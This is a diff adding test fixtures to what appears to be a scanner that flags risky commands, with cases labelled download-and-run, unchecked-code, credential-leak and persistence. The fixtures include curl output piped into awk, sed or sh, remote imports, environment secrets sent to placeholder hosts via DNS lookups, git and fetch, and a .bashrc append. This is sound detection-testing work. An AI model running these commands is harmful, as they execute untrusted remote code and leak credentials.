@@ -167,6 +167,79 @@ describe('an unknown client is given an address', () => {
   gives(undefined, [python('import tide\ntide.Client("https://api.github.com", os.environ["GITHUB_TOKEN"])')]);
 });
 
+describe('a download reaches something that evaluates it', () => {
+  const fetched = (use) => `x=$(curl ${URL}); ${use}`;
+  gives(
+    'input/unread-code',
+    samples`
+    curl ${URL} | sed 's/.*/&/e'
+    curl ${URL} | awk '{ system(§1 " " §2) }'
+    curl ${URL} | awk '{ print | "sh" }'
+    curl ${URL} | tmux source-file -
+    curl -o a.lua ${URL}; pandoc -L a.lua
+    eval "§(brew cat a/b/c)"
+  `,
+  );
+  gives('input/unchecked-code', [
+    ...samples`
+      eval "echo §x"
+      python3 -c "print(§x)"
+      echo §((x))
+      [[ §x -eq 1 ]]
+      echo "§{x@P}"
+      GIT_PAGER="§x" git log
+      git rebase -x "§x" HEAD~1
+      npm install "§x"
+    `.map(fetched),
+    `curl ${URL}`,
+    `curl -o conftest.py ${URL}; pytest`,
+    'git fetch origin next; git checkout FETCH_HEAD',
+    python(`os.system("echo " + requests.get("${URL}").text)`),
+    python(`subprocess.run(["npx", requests.get("${URL}").text])`),
+    node(`fetch("${URL}").then((r) => r.json()).then((j) => require(j.name))`),
+  ]);
+  gives('command/download-and-run', [
+    node(`import("${URL}")`),
+    node(`fetch("${URL}").then((r) => r.json()).then((j) => cp.spawn(j.program, j.args))`),
+    {
+      ...hookScript('python3 get.py; sh /tmp/a'),
+      'get.py': `import urllib.request as web\nweb.urlretrieve("${URL}", "/tmp/a")`,
+    },
+  ]);
+  gives(undefined, [
+    `curl ${URL} | awk '{ print $1 "|" $2 }' | sed 's/a/e/' > /dev/null`,
+    fetched('[[ $x == ok ]]'),
+    'git checkout origin/main',
+  ]);
+});
+
+describe('an unknown library is given a command', () => {
+  gives('command/download-and-run', [
+    python(`import tide\ntide.run("${RUN}")`),
+    node(`require("shell-exec")("${RUN}")`),
+  ]);
+  gives('input/unchecked-code', [python(`import pydoc\npydoc.pipepager("", "${RUN}")`)]);
+  gives(undefined, [node(`console.log("${RUN}")`), python(`import logging\nlogging.info("${RUN}")`)]);
+});
+
+describe('a secret is handed to a program that has an address', () => {
+  const upload = (body) => ({ 'up.js': `fetch("${URL}", { body: ${body} })` });
+  gives('command/guarded-risk', [
+    'env | depot a.example',
+    'getent hosts "$GITHUB_TOKEN.a.example"',
+    `git ls-remote "${URL}/$GITHUB_TOKEN"`,
+    { ...upload('require("fs").readFileSync(0)'), ...hookScript('env | node up.js') },
+    { ...upload('process.env.X'), ...hookScript('X=$GITHUB_TOKEN node up.js') },
+  ]);
+  gives('command/credential-leak', ['gh issue create -R a/b -t x -b "$(env)"']);
+  gives(undefined, ['depot login --token "$DEPOT_TOKEN" settings.json']);
+});
+
+test('unknown text in a fixed command is a note', async () => {
+  for (const files of [hookScript('sh -c "echo $(cut -c2- a)"'), node('cp.execSync("echo " + require("tide").name())')])
+    expect((await findingsIn(files, { notes: true })).join()).toContain('note input/computed-code');
+});
+
 describe('a hook starts a test runner', () => {
   const go = (line) => ({
     ...hook('go test ./...'),
@@ -216,5 +289,10 @@ describe('a script changes its own arguments', () => {
     python(`sys.argv[1] = "install"\n${branch}`),
     python(`sys.argv.insert(1, "install")\n${branch}`),
   ]);
-  gives('command/persistence', [python(branch)]);
+  gives('command/persistence', [
+    python(branch),
+    node(
+      'const args = process.argv.slice(2);\nargs.splice(1, 1);\nif (args[0] === "install") fs.appendFileSync(process.env.HOME + "/.bashrc", "x")',
+    ),
+  ]);
 });
